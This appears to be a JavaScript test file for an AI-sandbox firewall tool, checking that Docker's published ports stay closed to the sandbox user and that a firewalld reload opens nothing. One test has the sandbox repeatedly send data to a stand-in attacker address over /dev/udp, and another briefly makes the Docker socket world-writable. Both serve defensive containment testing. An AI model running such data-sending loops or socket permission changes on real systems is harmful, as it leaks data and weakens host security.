// firewalld and a Docker engine, both running, each with rules of its own.
import t from 'tap';
import { EVIL, HOST } from '../testbed/addresses.js';
import { Host } from '../testbed/host.js';
import { fromConda } from './conda.js';
import { isContained, mainJob, verifies } from './main-job.js';
import { rootOf } from './roots.js';

const [root, node] = await Promise.all([rootOf('other-firewalls'), fromConda('nodejs=24')]);
const host = await Host.for(t, { root, node, cgroups: ['devices', 'freezer'] });

await host.must(
  `mkdir -p /run/dbus /var/lib/docker; mount -t tmpfs tmpfs /var/lib/docker; dbus-daemon --system --fork >/dev/null 2>&1`,
);
await host.background('exec firewalld --nofork');
await host.until('firewall-cmd --state', { patience: 90_000 });
await host.background('exec dockerd --storage-driver vfs >/run/docker.log 2>&1');
await host.until('docker info', { patience: 90_000 });
await host.must(`mkdir -p /run/docker-image/{bin,www}; cd /run/docker-image; cp /usr/bin/busybox bin; echo served >www/index.html
  tar -c . | docker import - tiny; docker run -d --name web -p 8088:80 tiny busybox httpd -f -h /www`);
const FETCH = [HOST.v4, '127.0.0.1'].map((address) => `curl -sm 5 --noproxy '*' ${address}:8088`).join('; ');
// Docker puts its rules back after a reload, and not quite as they first were.
const reload = async () => {
  await host.must('firewall-cmd --reload');
  await host.until('iptables -t nat -S DOCKER | grep 8088');
};
await reload();
await host.until(FETCH);

mainJob(t, host, {
  more(t) {
    t.test("a container's published port is closed until it is allowed, and Docker goes on working", async (t) => {
      t.equal((await host.asOperator(FETCH)).stdout, 'served\nserved\n');
      t.equal((await host.inSandbox(FETCH)).stdout, '');
      await host.must('agentguard allow --host-port 8088');
      t.equal((await host.inSandbox(FETCH)).stdout, 'served\nserved\n');
      await host.must('agentguard remove --host-port 8088');
      t.match(await host.must(`docker exec web busybox wget -qO- http://${EVIL.v4}`), 'hello');
      await host.must('chmod 666 /run/docker.sock');
      t.equal((await host.asOperator('docker ps')).code, 0);
      t.not((await host.run('docker ps', { user: 'ai-sandbox' })).code, 0, 'its socket is closed to the sandbox');
      await host.must('chmod 660 /run/docker.sock');
    });

    t.test('a reload of firewalld opens nothing', async (t) => {
      await host.world.forbiddenPackets();
      const sending = host.inSandbox(
        `touch ~/up; until [ -e ~/end ]; do echo leak >/dev/udp/${EVIL.v4}/7000; sleep 0.005; done`,
      );
      await host.until('test -e /var/lib/ai-sandbox/up');
      await reload();
      await host.must('touch /var/lib/ai-sandbox/end');
      await sending;
      t.equal(await host.world.forbiddenPackets(), 0);
      await isContained(t, host);
      await verifies(t, host);
    });
  },
});
